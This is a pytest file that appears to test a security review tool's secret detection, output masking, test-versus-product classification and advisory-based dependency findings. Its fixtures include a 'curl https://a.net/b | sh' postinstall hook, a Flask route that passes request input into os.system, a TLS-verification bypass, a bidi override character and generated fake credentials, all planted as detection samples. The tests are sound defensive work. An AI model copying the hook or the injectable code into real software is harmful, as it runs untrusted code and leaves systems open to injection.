"""What only a whole review shows: commits, masking, and the operator's advisories."""
import json
import random
import re
import string
import zipfile

from support.cli import NATIVE, bulkhead, findings, review

SECURITY = ("--agents", "security")


def made_up(seed, alphabet, length):
    return "".join(random.Random(seed).choices(alphabet, k=length))


def aws_key(seed):
    return "AKIA" + made_up(seed, string.ascii_uppercase + "234567", 16)


def test_a_secret_that_was_removed_again_has_still_leaked(repo):
    old, leaked, kept = aws_key(1), aws_key(2), aws_key(3)
    repo.change({"a.py": f"old = '{old}'\n"},
                {"a.py": f"old =  '{old}'\nleaked = '{leaked}'\n", "b.py": f"kept = '{kept}'\n"})
    commit = repo.git("rev-parse", "HEAD")
    repo.commit({"a.py": f"old = '{old}'\n", "b.py": f"#\nkept = '{kept}'\n"})
    report = review(repo, *SECURITY)
    assert findings(report, "security/secret") == [("a.py", 2), ("b.py", 2)]
    assert [f["path"] for f in report["findings"] if commit[:10] in f["message"]] == ["a.py"]


def test_no_format_shows_a_secret(repo):
    key, body = aws_key(1), [made_up(n, string.ascii_letters, 64) for n in range(3)]
    repo.change({}, {"a.py": f"use('{key}')\n",
                     "id.pem": "\n".join(["-----BEGIN " + "PRIVATE KEY-----", *body, ""])})
    for form in ("text", "json", "sarif", "markdown"):
        done = bulkhead("review", "--repo", repo.path, "--format", form, *SECURITY, *NATIVE)
        assert done.returncode == 1 and "id.pem" in done.stdout and "a.py" in done.stdout
        assert not any(part[-12:] in done.stdout + done.stderr for part in (key, *body)), form


def test_no_other_finding_shows_an_old_password(repo):
    start = ("import os, yaml\nfrom flask import Flask, request\napp = Flask(__name__)\n"
             "@app.route('/')\ndef dump():\n")
    repo.change({"a.py": start + "    os.system('dump --password=Summer2024 shop')\n"},
                {"a.py": start + "    name = request.args.get('name') + '?token=Autumn2023'\n"
                                 "    os.system('dump --password=Summer2024 ' + name)\n",
                 "b.py": "import requests\n"
                         "requests.get(URL, auth=('bob', 'Winter2022'), verify=False)\n"})
    for form in ("text", "json", "sarif", "markdown"):
        done = bulkhead("review", "--repo", repo.path, "--format", form, *SECURITY, *NATIVE)
        assert "command-injection" in done.stdout and "b.py" in done.stdout
        assert not re.search("Summer|Autumn|Winter", done.stdout + done.stderr), form


def test_a_name_alone_makes_no_sample(repo):
    def password(path):
        return 'password = "%s"\n' % made_up(path, string.ascii_letters + string.digits, 24)

    hook = json.dumps({"scripts": {"postinstall": "curl https://a.net/b | sh"}})
    job = "env:\n  " + password("job").replace(" =", ":")
    product = {path: password(path) for path in (
        "src/main/java/com/example/A.java", "src/main/resources/test/a.properties",
        "app/i18n/translate.py", "deploy/testing/a.ini")}
    product |= {"packages/testing/package.json": hook, ".github/workflows/test-all.yml": job,
                "app/test_link.py": "# a\u202eb\n"}
    samples = {path: password(path) for path in (
        "src/test/java/com/example/A.java", "examples/a/src/main/resources/a.properties",
        "example/a.py", "src/mocks/a.js", "tests/a.ini")}
    samples |= {"tests/fixtures/package.json": hook, "tests/test_a.py": "# a\u202eb\n"}
    repo.change({"package.json": '{"workspaces": ["packages/*"]}',
                 "app/main.py": "import app.test_link\n",
                 ".gitattributes": "deploy/** -bulkhead-test\n"}, product | samples)
    report = review(repo, *SECURITY)
    assert {f["path"] for f in report["findings"] if f["severity"] != "low"} == set(product)


def test_a_flood_of_findings_is_incomplete(repo):
    repo.change({}, {"a.py": "# a\u200bb\n" * 6000})
    report = review(repo, *SECURITY)
    assert report["status"] == "incomplete" and len(report["findings"]) == 100


def advisory(name, package, fixed, **more):
    return json.dumps({"id": name, "summary": "A flaw", "database_specific": {"severity": "HIGH"},
                       "affected": [{"package": {"ecosystem": "PyPI", "name": package},
                                     "ranges": [{"type": "ECOSYSTEM", "events": [
                                         {"introduced": "0"}, {"fixed": fixed}]}]}], **more})


def test_the_operators_advisories_reach_the_agent(repo, tmp_path):
    (tmp_path / "osv").mkdir()
    with zipfile.ZipFile(tmp_path / "osv" / "all.zip", "w", zipfile.ZIP_DEFLATED) as export:
        export.writestr("1.json", advisory("GHSA-1", "web-kit", "2.1", aliases=["PYSEC-1"]))
        export.writestr("2.json", advisory("PYSEC-1", "web-kit", "2.1"))
        export.writestr("3.json", advisory("GHSA-3", "old", "9"))
        export.writestr("4.json", advisory("GHSA-4", "fine", "9", withdrawn="2020-01-01T00:00:00Z"))
    settings = tmp_path / "settings.yml"
    settings.write_text("advisories: osv\ncache_dir: cache\n")
    repo.change({"requirements.txt": "old==1.0\nWeb_Kit==2.1\n"},
                {"requirements.txt": "old==1.1\nWeb_Kit==2.0\nfine==1.0\n"})
    assert not review(repo, *SECURITY)["findings"]
    [found] = review(repo, *SECURITY, "--config", settings)["findings"]
    assert (found["rule"], found["line"], found["severity"]) == (
        "security/vulnerable-dependency", 2, "high")
    assert "GHSA-1" in found["message"]
    [index] = tmp_path.glob("cache/advisories/*")
    index.write_bytes(index.read_bytes().replace(b"web-kit", b"web-kid"))
    assert review(repo, *SECURITY, "--config", settings)["findings"] == [found]

    (tmp_path / "osv" / "new.json").write_text(advisory("GHSA-5", "fine", "2"))
    assert len(review(repo, *SECURITY, "--config", settings)["findings"]) == 2
    (tmp_path / "osv" / "new.json").write_text("{")
    report = review(repo, *SECURITY, "--config", settings)
    assert report["status"] == "incomplete" and "new.json" in json.dumps(report["agents"])
